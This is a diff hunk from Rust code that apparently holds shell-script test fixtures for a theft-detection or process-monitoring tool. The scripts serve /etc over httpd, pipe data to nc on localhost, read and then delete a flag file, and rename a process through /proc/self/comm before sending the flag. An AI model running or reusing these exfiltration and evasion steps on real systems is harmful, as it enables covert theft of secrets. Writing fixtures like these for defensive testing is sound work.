@@ -18,7 +18,7 @@ pub const SEND: &str = "httpd -p 81 -h /etc; send() { nc 127.0.0.1 81 >/dev/null
 /// A shell reads the flag, and sends it once the file is gone. Another takes a new name, and then runs a program.
 const SLOW_THEFT: &str = r#"
     echo FLAG{first} >/tmp/flag; read flag </tmp/flag; rm /tmp/flag
-    printf '#!/bin/sh\necho -n other >/proc/self/comm; read -t 0.6 line; exec true' >/tmp/watched; chmod +x /tmp/watched
+    printf '#!/bin/sh\necho -n other >/proc/self/comm; read -t 0.6 line; exec /bin/true' >/tmp/watched; chmod +x /tmp/watched
     mkfifo /tmp/never; /tmp/watched <>/tmp/never
     sleep 0.3; printf "$flag\r\n\r\n" | send; sleep 0.3"#;
 
